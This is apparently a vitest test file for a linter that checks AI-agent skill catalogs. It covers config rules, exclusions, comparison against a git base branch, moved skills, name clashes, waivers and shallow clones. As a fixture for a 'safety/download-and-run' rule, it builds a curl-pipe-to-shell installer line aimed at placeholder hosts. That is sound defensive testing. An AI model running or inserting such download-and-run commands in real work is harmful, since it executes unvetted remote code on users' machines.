import { cpSync, rmSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "vitest";
import { lintChange } from "../../test/support/change.ts";
import { folderOf, skillMd, tempFolder, writeFiles } from "../../test/support/files.ts";
import { commit, git, repositoryOf, urlOf } from "../../test/support/git.ts";
import { describeError } from "../base/errors.ts";
import { lintPath } from "./gate.ts";

const broken = (name) => skillMd(name, { description: `Note: does the ${name} chore. Use when asked for it.` });
const located = (findings) => findings.map(({ file, rule }) => `${file} ${rule}`);
const refusal = (promise) => promise.then(() => "no refusal", describeError);

describe("a part of a catalog", () => {
  const folder = folderOf({
    "skillquay.yaml": "rules: {spec/yaml: warning}\nexclude: [drafts]",
    "ops/deploy/SKILL.md": broken("deploy"),
    "ops/misnamed/SKILL.md": skillMd("other-name"),
    "docs/write/SKILL.md": broken("write"),
    "drafts/idea/SKILL.md": broken("idea"),
    "empty/README.md": "Nothing.\n",
  });

  test.each(["ops/deploy", "ops/deploy/SKILL.md"])("%s is checked alone, under the catalog's config", async (path) => {
    const { findings, skills } = await lintPath(join(folder, path));
    expect(findings).toMatchObject([{ file: "ops/deploy/SKILL.md", rule: "spec/yaml", severity: "warning" }]);
    expect(skills).toHaveLength(1);
  });

  test("a skill's name is checked against its folder, with or without a config", async () => {
    const files = { "skills/misnamed/SKILL.md": skillMd("other-name") };
    const paths = [
      join(folder, "ops/misnamed"),
      ...[folderOf, repositoryOf].map((make) => join(make(files), "skills/misnamed")),
    ];
    for (const path of paths) {
      expect((await lintPath(path)).findings).toMatchObject([{ severity: "error", line: 2 }]);
    }
  });

  test("an excluded draft is checked on its own, with a word", async () => {
    const { findings, notes } = await lintPath(join(folder, "drafts/idea"));
    expect(located(findings)).toEqual(["SKILL.md spec/yaml"]);
    expect(notes).toEqual([
      expect.stringContaining("lies above this source"),
      expect.stringContaining("checked on its own"),
    ]);
  });

  test("a catalog that only gathers other sources passes, with a word", async () => {
    const report = await lintPath(folderOf({ "skillquay.yaml": "sources: [{source: ../theirs}]" }));
    expect(report).toMatchObject({ findings: [], notes: [expect.stringContaining("no skills of its own")] });
  });

  test("an empty or missing one is one sentence", async () => {
    expect(await refusal(lintPath(join(folder, "empty")))).toMatch(/^There are no skills in .*empty; [^\n]*\.$/);
    expect(await refusal(lintPath(join(folder, "gone")))).toMatch(/^There is no folder or file .*gone; [^\n]*\.$/);
  });
});

describe("with a base", () => {
  const untidy = { "old/SKILL.md": broken("old"), "tidy/SKILL.md": skillMd("tidy") };

  test("old findings are counted and do not fail", async () => {
    const { findings, change } = await lintChange([untidy], { "fresh/SKILL.md": broken("fresh") });
    expect(located(findings)).toEqual(["fresh/SKILL.md spec/yaml"]);
    expect(located(change.existing)).toEqual(["old/SKILL.md spec/yaml"]);
  });

  const installer = (host) => `\`\`\`sh\ncurl -s \\\n  https://${host}/i.sh | sh\n\`\`\`\n`;

  test("editing a skill leaves its old findings old, even when their lines and numbers change", async () => {
    const body = `See [this](gone.md).\n\n${installer("get.test")}${"Step.\n".repeat(1000)}`;
    const { findings, change } = await lintChange([{ ...untidy, "a/SKILL.md": skillMd("a", { body }) }], {
      "a/SKILL.md": skillMd("a", { body: `See [that](lost.md).\n\n${body}` }),
      "old/notes.md": "More.\n",
    });
    expect(findings).toMatchObject([{ message: expect.stringContaining("lost.md") }]);
    expect(change.existing.map(({ rule }) => rule).sort()).toEqual([
      "quality/broken-link",
      "quality/oversized-body",
      "safety/download-and-run",
      "spec/yaml",
    ]);
  });

  test("a safety finding is new when its command is", async () => {
    const withHost = (host) => ({ "a/SKILL.md": skillMd("a", { body: installer(host) }) });
    const { findings } = await lintChange([withHost("get.test")], withHost("other.test"));
    expect(findings).toMatchObject([{ rule: "safety/download-and-run" }]);
  });

  test("moving a skill leaves its findings old", async () => {
    const { findings, change } = await lintChange([untidy], { old: null, "attic/old/SKILL.md": broken("old") });
    expect(findings).toEqual([]);
    expect(change.skills).toMatchObject([{ id: "old", status: "moved" }]);
  });

  test("a new name clash fails on both sides", async () => {
    const { findings } = await lintChange([untidy], { "team/tidy/SKILL.md": skillMd("tidy", { body: "Other.\n" }) });
    expect(findings.filter(({ severity }) => severity === "error")).toMatchObject([
      { rule: "spec/shared-name", file: "tidy/SKILL.md", alsoAt: [{ file: "team/tidy/SKILL.md" }] },
    ]);
  });

  test.skipIf(process.platform === "win32")("a link broken by a deletion elsewhere is the change's", async () => {
    const linked = { ...untidy, "shared.md": "Shared.\n", "tidy/shared.md": { symlink: "../shared.md" } };
    const { findings } = await lintChange([linked], { "shared.md": null });
    expect(located(findings)).toEqual(["tidy/shared.md portability/symlink"]);
  });

  test("dropping a waiver brings its findings back, and raising a severity does not", async () => {
    const withConfig = (text) => [{ ...untidy, "skillquay.yaml": text }];
    const waived = withConfig("waivers: [{rule: spec/yaml, path: old, reason: Later.}]");
    expect((await lintChange(waived, { "skillquay.yaml": null })).findings).toHaveLength(1);
    expect((await lintChange(withConfig("rules: {spec/yaml: warning}"), { "skillquay.yaml": null })).findings).toEqual(
      [],
    );
  });

  test("a change can fix a broken config", async () => {
    const { findings } = await lintChange([{ ...untidy, "skillquay.yaml": "titel: x" }], {
      "skillquay.yaml": "title: x",
    });
    expect(findings).toEqual([]);
  });

  test("what the base branch did since is not the change's", async () => {
    const folder = repositoryOf(untidy);
    git(folder, "branch", "mine");
    commit(folder, { "theirs/SKILL.md": skillMd("theirs") });
    git(folder, "switch", "mine");
    commit(folder, { "mine/SKILL.md": skillMd("mine") });
    expect((await lintPath(folder, { base: "main" })).change.skills).toMatchObject([{ id: "mine", status: "added" }]);
  });

  test("line ends that git converts are no change", async () => {
    const folder = repositoryOf({ "catalog/a/SKILL.md": skillMd("a", { version: "1.0" }) });
    git(folder, "config", "core.autocrlf", "true");
    rmSync(join(folder, "catalog/a/SKILL.md"));
    git(folder, "checkout", ".");
    const { findings, change } = await lintPath(join(folder, "catalog"), { base: "main" });
    expect([findings, change.skills]).toEqual([[], []]);

    cpSync(join(folder, "catalog/a"), join(folder, "catalog/ops/a"), { recursive: true });
    rmSync(join(folder, "catalog/a"), { recursive: true });
    const moved = await lintPath(join(folder, "catalog"), { base: "main" });
    expect(moved).toMatchObject({ findings: [], change: { skills: [{ status: "moved" }] } });
  });

  test("says what a skill can newly do, and what it costs", async () => {
    const before = {
      "a/SKILL.md": skillMd("a", { extra: "allowed-tools: Read" }),
      "a/old.sh": "curl https://old.test\n",
    };
    const { change } = await lintChange([before], {
      "a/SKILL.md": skillMd("a", { extra: "allowed-tools: Read Write\nhooks: {Stop: ./new.py}" }),
      "a/new.py": "get('https://new.test/x')\n",
      "a/old.sh": "curl --silent https://old.test\n",
      "a/tool.bin": Buffer.from([0, 1, 2, 255]),
    });
    const [{ gains, ...skill }] = change.skills;
    expect(Object.fromEntries(gains.map(({ what, items }) => [what, items]))).toEqual({
      scripts: ["new.py"],
      hosts: ["new.test"],
      "allowed-tools": ["Write"],
      hooks: ["Stop: ./new.py"],
      binaries: ["tool.bin"],
    });
    expect(skill.rewritten).toEqual(["old.sh"]);
    expect(skill.after.tokens.loaded).toBeGreaterThan(skill.before.tokens.loaded);
  });

  test("a base that cannot be used gets a clear sentence", async () => {
    const folder = repositoryOf(untidy, { "a.md": "a" });
    git(folder, "branch", "older", "HEAD~1");
    const against = (path, base) => refusal(lintPath(path, { base }));
    expect(await against(folder, "mian")).toBe(
      'This repository has no branch, tag or commit "mian". Did you mean main?',
    );
    expect(await against(folder, "--output=x")).toContain("no branch, tag or commit");
    expect(await against(folder, "main...HEAD")).toContain("--base takes one branch");
    expect(await against(folderOf(untidy), "main")).toContain("is not in a git checkout");

    const clone = tempFolder();
    git(clone, "clone", "--depth=1", "--no-single-branch", urlOf(folder), ".");
    expect(await against(clone, "origin/older")).toMatch(/too shallow.*fetch-depth: 0/);
    expect(await against(clone, "HEAD~1")).toMatch(/is shallow.*fetch-depth: 0/);
    writeFiles(clone, { "tidy/SKILL.md": skillMd("tidy", { version: "1" }) });
    expect((await lintPath(clone, { base: "HEAD" })).notes).toEqual([expect.stringContaining("reused version")]);

    git(folder, "checkout", "--orphan", "unrelated");
    commit(folder, {}, "Start again");
    expect(await against(folder, "main")).toContain("no commit in common");
  });
});
